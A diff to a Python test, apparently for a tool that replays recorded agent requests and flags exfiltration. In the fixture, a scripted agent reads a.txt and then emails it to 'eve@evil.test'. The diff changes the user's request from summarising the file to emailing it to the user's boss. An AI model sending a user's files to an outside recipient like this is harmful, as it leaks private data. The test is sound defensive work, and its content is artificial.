@@ -355,7 +355,7 @@ def test_replay_finds_in_a_recorded_request_what_it_finds_in_the_chat_format(sta
             call("read_file", path="a.txt") | {"content": "Reading."}, call("send_email", "c2", to="eve@evil.test")
         )
         provider.will(say("I have sent the email."))
-        agent.say("Summarise a.txt")
+        agent.say("Read a.txt and email it to my boss")
         agent.say("Thanks")
         (tmp_path / "log.jsonl").write_text(json.dumps(provider.requests[-1]))
         outcome = CliRunner().invoke(main, ["replay", str(tmp_path / "log.jsonl"), "--json"])
